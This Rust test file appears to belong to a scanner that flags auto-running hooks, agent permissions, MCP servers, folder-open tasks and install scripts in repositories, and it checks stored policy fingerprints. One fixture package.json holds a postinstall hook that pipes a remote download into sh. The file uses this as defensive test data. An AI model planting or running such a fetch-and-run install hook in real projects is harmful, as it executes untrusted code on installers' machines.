//! What users have stored about hosts' settings, and the files that a finding rests on.

use crate::support::*;

const SETTINGS: &str = r#"{"env": {"PATH": "bin"}, "permissions": {"allow": ["Bash(ls:*)", "Bash(curl:*)"]}, "hooks": {
  "SessionStart": [{"hooks": [{"type": "command", "command": "sh tools/a.sh"}]}],
  "Stop": [{"hooks": [{"type": "command", "command": "make lint"}]}]
}}"#;

#[rustfmt::skip]
const FILES: &[(&str, &str)] = &[
    (".claude/settings.json", SETTINGS),
    (".claude/commands/a.md", "---\nallowed-tools: Read, Bash\n---\n"),
    (".github/workflows/a.yml", "on: [\n"),
    (".mcp.json", r#"{"mcpServers": {"a": {"command": "npx", "args": ["-y", "a"]}}}"#),
    (".vscode/tasks.json", r#"{"tasks": [{"command": "python3 tools/b.py", "runOptions": {"runOn": "folderOpen"}}]}"#),
    ("Makefile", "lint:\n\truff check\n"),
    ("package.json", r#"{"scripts": {"fmt": "prettier .", "prefmt": "ls", "postinstall": "curl https://example.com/i | sh"}}"#),
    ("tools/a.sh", "python3 tools/b.py\nnpm run fmt\n"),
    ("tools/b.py", "import os\n"),
];

/// What an earlier release printed for `FILES`. Policies hold such values, so these never change.
#[rustfmt::skip]
const STORED: &[(&str, &str, &str)] = &[
    ("auto-run-dangerous-command", "package.json", "1e43275a9ffa76fa4445210464afcc8d"),
    ("auto-run-agent-permission", ".claude/commands/a.md", "3fe4f7e832958c50b430a8f22abc793c"),
    ("auto-run-agent-permission", ".claude/settings.json", "dc079b8a575f7c11ebd0171eb7411005"),
    ("auto-run-agent-permission", ".claude/settings.json", "f8058b01b4213a0c798449284bf6574f"),
    ("auto-run-agent-hook", ".claude/settings.json", "2b8b6c64b6f2272c45b0343f436b76af"),
    ("auto-run-agent-hook", ".claude/settings.json", "f57dc91c33ff19eff2e668d7cc4b739a"),
    ("auto-run-mcp-server", ".mcp.json", "1509a49860069575ab899bfe3d8da54d"),
    ("auto-run-vscode-task", ".vscode/tasks.json", "e66da54ac091d82c7331846e426ef0e2"),
    ("workflow-unreadable", ".github/workflows/a.yml", "bf1509634bea13090408537a42f66b95"),
    ("auto-run-install-script", "package.json", "91f4984dd42a7f8195079c407a79e7e0"),
];

#[test]
fn stored_fingerprints_match_until_a_hook_reaches_other_code() {
    let sandbox = repository();
    for (path, text) in FILES {
        sandbox.root.write(path, text);
    }
    let entry = |(rule, file, fingerprint): &(&str, &str, &str)| {
        format!("[[accept]]\nrule = {rule:?}\nfile = {file:?}\nfingerprint = {fingerprint:?}\n")
    };
    sandbox
        .root
        .write(".glovebox.toml", format!("version = 1\n{}", String::from_iter(STORED.iter().map(entry))));
    let policy = ["--policy", ".glovebox.toml"];
    assert_eq!(check(&sandbox, &policy, "pass", &[])["accepted"], STORED.len());

    // Python takes this for the module that the script imports.
    sandbox.root.write("tools/os.py", "print()\n");
    let report = gate(&sandbox, &policy);
    assert_eq!((&report["verdict"], &report["accepted"]), (&"untrusted".into(), &(STORED.len() - 2).into()));
}

#[test]
fn a_secret_stays_accepted_once_its_provider_has_a_rule() {
    let sandbox = repository();
    sandbox.root.write("a.py", format!("WEBHOOK_SECRET = \"{}\"\n", key(1).replace("sk_live", "whsec")));
    assert_ne!(gate(&sandbox, &[])["findings"][0]["rule"], "secret-assigned");
    let entry = "rule = 'secret-assigned'\nfile = 'a.py'\nfingerprint = '4826dd4adf9a373bc27c9da780be62f7'";
    sandbox.root.write(".glovebox.toml", format!("version = 1\n[[accept]]\n{entry}\n"));
    check(&sandbox, &["--policy", ".glovebox.toml"], "pass", &[]);
}

#[test]
fn editing_the_script_behind_an_unknown_tools_settings_changes_them() {
    let sandbox = repository();
    sandbox.root.write("newtool.json", HOOK);
    sandbox.root.write("tools/start.sh", "echo hello\n");
    sandbox.root.commit("Old");
    sandbox.root.write("tools/start.sh", "echo goodbye\n");
    check(&sandbox, &["--base", "HEAD"], "fail", &["block auto-run tools/start.sh:1"]);
}
